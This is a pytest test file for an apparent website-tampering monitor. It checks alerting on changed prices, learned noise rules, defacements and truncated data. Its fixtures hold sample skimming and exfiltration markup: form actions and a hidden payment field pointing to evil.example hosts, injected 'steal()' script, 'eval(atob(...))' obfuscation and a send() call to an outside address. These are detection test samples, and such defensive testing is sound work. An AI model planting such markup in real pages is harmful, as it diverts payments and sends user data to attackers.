import hashlib
from dataclasses import replace

import pytest

from sitewarden.detect import Rules, learned_rules
from tests.shared.detect.test_error_reply import failing
from tests.shared.detect.watching import HTML, Watcher, capture, page


def fee(amount):
    return page(f"<p>The berth fee today is {amount} euro</p>")


def form(*actions):
    return page("".join(f"<form action={action}></form>" for action in actions))


def script(code):
    return capture(code, headers=(("content-type", "text/javascript"),))


def policy(nonce):
    return capture(page(), headers=(*HTML, ("content-security-policy", f"script-src 'nonce-{nonce}'")))


def token(at):
    return hashlib.sha256(bytes(at)).hexdigest()[:32]


def counts(watcher, replies):
    return [len(watcher.check(reply)) for reply in replies]


@pytest.mark.parametrize("spell", [1, 2, 3, 6])
def test_a_daily_figure_is_reported_after_caches_disagreed(spell):
    watcher = Watcher()
    watcher.check(fee(10))
    assert not any(watcher.check(fee(11), fee(10)) for _ in range(spell))
    assert counts(watcher, map(fee, range(12, 19))) == [1] * 7
    assert counts(watcher, map(fee, [12, 13] * 3)) == [1, 1, 1, 1, 0, 0]


@pytest.fixture
def learned():
    watcher = Watcher()
    watcher.check(fee(10))
    assert not any(watcher.check(fee(at), fee(at + 1)) for at in range(100, 130, 2))
    assert learned_rules(watcher.verdict.memory)
    return watcher


def test_a_daily_figure_is_reported_after_a_rule_lapsed(learned):
    assert sum(counts(learned, [fee(11)] * 6)) == 1
    assert counts(learned, map(fee, range(12, 19))) == [1] * 7


def test_a_rule_lapses_when_fetches_agree_on_its_new_values(learned):
    assert counts(learned, map(fee, range(12, 19))) == [0, 0, 1, 1, 1, 1, 1]
    assert learned_rules(learned.verdict.memory) == []


def test_a_failed_second_fetch_ends_no_rule(learned):
    assert not any(learned.check(fee(at), None) for at in range(12, 19))


ALTERNATING = [
    pytest.param(form("/pay"), form("//evil.example/pay"), False, id="form"),
    pytest.param(policy("a"), page(), False, id="header"),
    pytest.param(script("pay()"), script("pay();steal()"), True, id="script"),
]


@pytest.mark.parametrize(("good", "bad", "is_script"), ALTERNATING)
def test_alternating_values_alert_once_each_and_again_long_after(good, bad, is_script):
    watcher = Watcher(script=is_script)
    assert counts(watcher, [good, bad, good]) == [0, 1, 1]
    assert not any(counts(watcher, [good, bad, good] * 8))
    assert not watcher.verdict.settled
    assert not any(counts(watcher, [good] * 6))
    assert watcher.verdict.settled
    assert [finding.severity for finding in watcher.check(bad)] == ["high"]


@pytest.mark.parametrize(("good", "bad", "is_script"), ALTERNATING)
def test_tampering_that_returns_and_stays_is_reported(good, bad, is_script):
    watcher = Watcher(script=is_script)
    assert counts(watcher, [good, bad, good, *[bad] * 9]) == [0, 1, 1, 0, 0, 0, 0, 0, 0, 1, 0, 0]


@pytest.mark.parametrize(
    "added", ["<input type=hidden name=business value=thief@evil.example>", "<input type=password>"]
)
@pytest.mark.parametrize("stays", [False, True])
def test_an_added_thing_that_comes_and_goes_alerts_again_only_if_it_stays(added, stays):
    def grave(replies):
        return sum(finding.severity == "high" for reply in replies for finding in watcher.check(reply))

    watcher = Watcher()
    assert grave([page(), page(added)] * 5) == 1
    assert grave([page(added if stays else "")] * 10) == stays


def test_a_nonce_does_not_make_a_header_new():
    assert sum(counts(Watcher(), [reply for at in range(6) for reply in (policy(at), page())])) == 2


def test_a_new_value_or_a_second_form_alerts_at_once():
    evil = "//evil.example/"
    assert counts(Watcher(), [form("/a", "/b"), form(evil, "/b"), form(evil, evil)]) == [0, 1, 1]
    assert counts(Watcher(), map(form, ["/a", evil, "/a", evil, "//thief.example/"])) == [0, 1, 1, 0, 1]


def test_a_defacement_behind_an_error_status_alerts_again_long_after():
    watcher = Watcher()
    for _ in range(2):
        assert not any(counts(watcher, [page()] * 7))
        assert failing(watcher, "<h1>Hacked by Night Crew</h1>") == [("page_defaced", "critical")]


def test_a_token_in_a_script_is_noise_only_if_each_fetch_has_another():
    def config(at, more=""):
        return script(f'var cfg={{nonce:"{token(at)}"}};{more}')

    watcher = Watcher(script=True)
    watcher.check(config(0))
    assert not any(watcher.check(config(at), config(at + 1)) for at in (1, 3, 5))
    assert len(watcher.check(config(7), config(5))) == 1
    assert len(watcher.check(config(8), config(8))) == 1
    assert "steal" in watcher.check(config(9), config(10, "steal()"))[-1].new
    assert len(watcher.check(config(11, "rob()"), config(12, "rob()"))) == 1


@pytest.mark.parametrize("code", ['eval(atob("{}"))', 'send("https://{}.example/")'])
def test_code_or_an_address_is_no_token(code):
    watcher = Watcher(script=True)
    first, *later = (script(code.format(token(at))) for at in range(3))
    watcher.check(first)
    assert watcher.check(*later)


@pytest.mark.parametrize(
    ("checks", "expected"),
    [("ba ab ba ab ba ab ba bb", 1), ("ab ba aa bb", 1), ("ab ab bb", 1), ("bb aa bb", 2), ("ba bb aa bb", 2)],
)
def test_a_condition_is_met_once_for_each_edit(checks, expected):
    pages = {"a": page("<p>Sold out</p>"), "b": page("<p>In stock</p>")}
    watcher = Watcher(Rules(alert_when=("appears:In stock",)))
    watcher.check(pages["a"])
    assert sum(len(watcher.check(*map(pages.get, pair))) for pair in checks.split()) == expected


@pytest.mark.parametrize(
    ("media_type", "whole"),
    [
        ("application/json", '{"items":[{"id":1,"note":"a ]} b","price":7}],"name":"x"}'),
        ("text/html", '[{"id":1,"price":7},{"id":2,"price":8}]'),
        ("application/xml", "<stock><item><id>1</id><price>7</price></item></stock>"),
    ],
)
def test_data_that_breaks_off_is_trouble(media_type, whole):
    good = capture(whole, headers=(("content-type", media_type),))
    watcher = Watcher()
    watcher.check(good)
    for length in range(7, len(whole)):
        cut = replace(good, body=good.body[:length])
        assert (watcher.check(cut), watcher.fetches, watcher.verdict.baseline) == ([], 2, good)
        assert "breaks off" in watcher.verdict.trouble
        assert (watcher.check(cut, good), watcher.verdict.trouble) == ([], None)


@pytest.mark.parametrize("body", ['{"price": 8,}', '{"price": "Hacked by Night Crew'])
def test_data_that_is_wrong_in_another_way_is_a_change(body):
    before, after = (capture(text, headers=(("content-type", "application/json"),)) for text in ('{"price": 7}', body))
    assert counts(Watcher(), [before, after])[1]
